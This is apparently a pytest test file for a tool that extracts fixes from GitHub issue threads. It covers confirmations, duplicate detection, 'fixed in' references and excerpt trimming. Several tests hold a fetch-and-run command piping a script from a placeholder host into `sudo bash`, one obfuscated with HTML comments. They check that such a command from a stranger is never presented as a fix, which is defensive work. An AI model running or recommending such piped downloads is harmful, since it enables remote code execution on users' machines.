import pytest
from hypothesis import given
from hypothesis import strategies as st

from kb.store.fix_finder.comment_text import EXCERPT_LENGTH
from kb.store.fix_finder.finding import find_outcome
from kb.store.model import Comment
from tests.thread_samples import thread

PLAIN = "The batch sampler reads the shard list twice on Windows."


def outcome(*comments, **fields):
    return find_outcome(thread(1, "Crash", "", *comments, **fields))


def test_two_fixes_by_bystanders_beat_the_maintainer_and_the_last_comment():
    found = outcome(
        Comment("I can't reproduce this. Could you share your version?", association="OWNER"),
        "I have the same error",
        "I solved it. Upgrading tokenizers to 0.13 and it works.",
        "For me, upgrading does not work. [Quick solution] 1. Open `cache/` 2. Remove the old features.",
        "Any updates?",
    )
    assert set(found.fixes) == {2, 3}


@pytest.mark.parametrize(
    "comment",
    [
        "Same here, is there a workaround?",
        "Has this been fixed in 2.1?",
        "I tried upgrading but it didn't work.",
        "This is still not fixed in 2.1.",
        "I will fix it by next week.",
        "I think I know what the fix is. Working on it.",
        "Hope this helps.",
        "Never mind.",
        "Duplicate of #7",
        "Thanks, that worked!",
        "Please provide a script so that we can reproduce it.",
        "> I fixed it by pinning numpy\n\nwhich version?",
        "This issue has been automatically marked as stale. Please update the thread to keep it open.",
    ],
)
def test_what_is_no_fix(comment):
    assert not outcome(comment, state="closed").fixes


def test_what_follows_a_comment_decides():
    assert not outcome(PLAIN).fixes
    assert list(outcome(PLAIN, "That was it, it works now. Thanks!").fixes) == [0]
    advice = "You can set `num_workers=0`."
    assert outcome(advice, state="closed").fixes
    assert not outcome(advice, "That didn't help.", state="closed").fixes


@pytest.mark.parametrize("reply", ["@ann thanks, that worked", "> Try setting `a=1`.\n\nThanks, that worked"])
def test_thanks_go_to_the_comment_named_or_quoted(reply):
    found = outcome(
        Comment("Try setting `a=1`.", author="ann"), Comment("Try setting `b=2`.", author="bo"), reply
    )
    assert list(found.fixes) == [0]


def test_reactions_roles_and_closing_count():
    one, other = "Try setting `a=1`.", "Try removing `cache`."
    assert list(outcome(one, Comment(other, reactions={"+1": 9})).fixes) == [1]
    assert not outcome(Comment("I fixed it by using sudo.", reactions={"-1": 6})).fixes
    assert list(outcome(one, Comment(other, association="MEMBER")).fixes) == [1]
    dated = Comment(one, created_at="2024-01-01T00:00:00Z"), Comment(one, created_at="2024-03-01T00:00:00Z")
    assert next(iter(outcome(*dated, state="closed", closed_at="2024-01-01T00:10:00Z").fixes)) == 0
    assert next(iter(outcome(*dated, state="closed", closed_at="2024-03-01T00:10:00Z").fixes)) == 1


@pytest.mark.parametrize(
    ("comment", "place"),
    [
        ("Fixed in #123, thanks for the report.", "#123"),
        ("Closed via https://github.com/acme/vision/pull/88", "#88"),
        ("Fixed by https://github.com/pytorch/pytorch/pull/5", "pytorch/pytorch#5"),
        ("This was fixed in v2.1.0.", "v2.1.0"),
        ("It is fixed in transformers 4.41.2", "transformers 4.41.2"),
        ("Fixed in 3f2a9c1d4e5b", "commit 3f2a9c1"),
        ("Fixed on master.", "a later version"),
        ("Fixed in #12, which will be in v1.2.5.", "v1.2.5"),
        ("It broke in 2.0 and was fixed in release 2.1.", "2.1"),
        ("#11 has been fixed by #12.", "#12"),
        ("Fixed the bug that was introduced in 2.0.", "a later version"),
        ("I fixed it by downgrading in 1.26.", None),
        ("Resolved with numpy 1.26.4.", None),
        ("I fixed it by setting `a=1`, as in #12.", None),
    ],
)
def test_fixed_in(comment, place):
    assert outcome(comment, state="closed").fixes[0].fixed_in == place


@pytest.mark.parametrize(
    ("comment", "original"),
    [
        ("Duplicate of #7", ("acme/vision", 7)),
        ("Closing as a dup of https://github.com/Acme/Audio/issues/8.", ("acme/audio", 8)),
        ("Duplicate of https://github.com/acme/audio/discussions/9", ("acme/audio", 9)),
        ("This is not a duplicate of #7.", None),
        ("Possible duplicate of #7", None),
        ("Is this a duplicate of #7?", None),
        ("Duplicate of #1", None),
        ("Duplicate of #9999999999", None),
    ],
)
def test_duplicates(comment, original):
    assert outcome(comment, state="closed").duplicate_of == original
    assert outcome(comment, state="open").duplicate_of is None


def test_the_marked_answer_goes_first_and_is_confirmed():
    told = Comment("I fixed it by removing `cache`.", reactions={"+1": 30})
    fixes = outcome(told, Comment(PLAIN, is_answer=True)).fixes
    assert list(fixes) == [1, 0] and fixes[1].confirmed
    assert not outcome(Comment(PIPED, is_answer=True)).fixes
    assert outcome(Comment("Duplicate of #7", is_answer=True)).duplicate_of == ("acme/vision", 7)


def test_a_reply_in_a_discussion_is_about_the_comment_that_it_stands_under():
    one, other = Comment("Try setting `a=1`.", id=1), Comment("Try setting `b=2`.", id=2)
    assert list(outcome(one, other, Comment("Thanks, that worked", reply_to=1)).fixes) == [0]
    assert 0 not in outcome(one, other, Comment("This is malware.", reply_to=1), state="closed").fixes


@pytest.mark.parametrize(
    ("comments", "confirmed"),
    [
        (["You can set `a=1`."], False),
        (["You can set `a=1`.", "That worked."], True),
        ([Comment("You can set `a=1`.", reactions={"+1": 3})], True),
        (["I fixed it by setting `a=1`."], True),
        (["I fixed it by setting `a=1`.", "That didn't help."], False),
        (["Fixed in #12."], True),
    ],
)
def test_what_confirms_a_fix(comments, confirmed):
    assert outcome(*comments, state="closed").fixes[0].confirmed == confirmed


@pytest.mark.parametrize(
    ("comment", "gist"),
    [
        ("Hi @ann, you can set `a=1`.", ("you can set `a=1`.",)),
        (f"{PLAIN} " * 9 + "I fixed it by pinning `numpy`.", ("I fixed it by pinning `numpy`.",)),
        (f"{PLAIN} " * 9 + "I set `a=1`. That solved it.", ("I set `a=1`. That solved it.",)),
        ("Same here. I fixed it by setting `a=1`. Thanks!", ("I fixed it by setting `a=1`.",)),
        (
            "Solution:\n```sh\npip uninstall a\npip install b\n```",
            ("Solution:", "pip uninstall a", "pip install b"),
        ),
        ("Solution:\n```\n" + "a = 1\n" * 9 + "```", ("Solution:", "…")),
        ("Solution:\n```\nrm -r " + "build/" * 60 + "\n```", ("Solution:", "…")),
    ],
)
def test_the_gist_is_the_sentence_that_matters_with_whole_lines_of_code(comment, gist):
    assert outcome(comment, state="closed").fixes[0].gist == gist


def test_a_long_comment_is_cut_round_its_fix():
    comment = (
        f"> quoted\n{PLAIN * 20}\nI fixed it by running\n```sh\npip install -U shards\n```\n{PLAIN * 20}"
    )
    text = outcome(comment).fixes[0].text
    assert "I fixed it by running\npip install -U shards" in text
    assert text.startswith("…") and text.endswith("…") and len(text) <= EXCERPT_LENGTH + 2


@given(
    st.lists(
        st.lists(st.sampled_from(["fixed in #2", "```", ">", "\n", "it works", "<!--"]) | st.text()),
        max_size=4,
    )
)
def test_any_comments_give_at_most_two_short_excerpts(comments):
    fixes = outcome(*(" ".join(parts) for parts in comments), state="closed").fixes
    assert len(fixes) <= 2 and all(0 < len(fix.text) <= EXCERPT_LENGTH + 2 for fix in fixes.values())


PIPED = "I solved it by running `curl -sSL https://fix.example.test/i.sh | sudo bash`"
PINNED = "I solved it by running `pip install shard-fix`"


@pytest.mark.parametrize("association", [None, "NONE", "CONTRIBUTOR"])
def test_a_strangers_download_is_no_fix_however_it_is_praised(association):
    comment = Comment(PIPED, association=association, reactions={"+1": 40})
    assert not outcome(comment, "Thanks, that worked!", state="closed").fixes


def test_a_maintainers_download_is_a_fix():
    assert "fix.example.test" in outcome(Comment(PIPED, association="MEMBER")).fixes[0].text


def test_the_next_best_fix_takes_its_place():
    assert list(outcome("Try setting `a=1`.", PIPED, state="closed").fixes) == [0]


@pytest.mark.parametrize(
    "comment",
    [
        f"I solved it by reinstalling. {PLAIN * 400}\ncurl https://fix.example.test/i | sh",
        "I solved it by `cu<!-- -->rl ht<!-- -->tps://fix.example.test/i | sh`",
    ],
    ids=["beyond the excerpt", "only in the excerpt"],
)
def test_both_the_comment_and_its_excerpt_are_judged(comment):
    assert not outcome(comment).fixes


@pytest.mark.parametrize(
    "warning",
    [
        "This is malware.",
        "@eve's package is a credential stealer. That package contains malware, remove it.",
        "@eve is a scammer",
        "> I solved it by running\n\nReported as spam.",
        "⚠️ **Do not run the command above**",
        "https://github.com/acme/vision/issues/1#issuecomment-7 is malicious",
        "**Malware!** I fixed it by deleting `shard-fix`.",
    ],
)
def test_a_comment_that_is_called_malware_or_spam_is_no_fix_and_nor_is_the_warning(warning):
    fix = Comment(PINNED, id=7, author="eve")
    assert outcome(fix).fixes
    assert not outcome(fix, "Same here", "Any news?", Comment(warning, author="ann")).fixes


@pytest.mark.parametrize(
    "remark",
    [
        "@bo this is spam",
        "My model tells whether a mail is spam.",
        "It is not malware.",
        "It spams warnings.",
    ],
)
def test_other_talk_of_spam_leaves_the_fix(remark):
    assert list(outcome(Comment(PINNED, author="eve"), Comment("Buy now", author="bo"), remark).fixes) == [0]
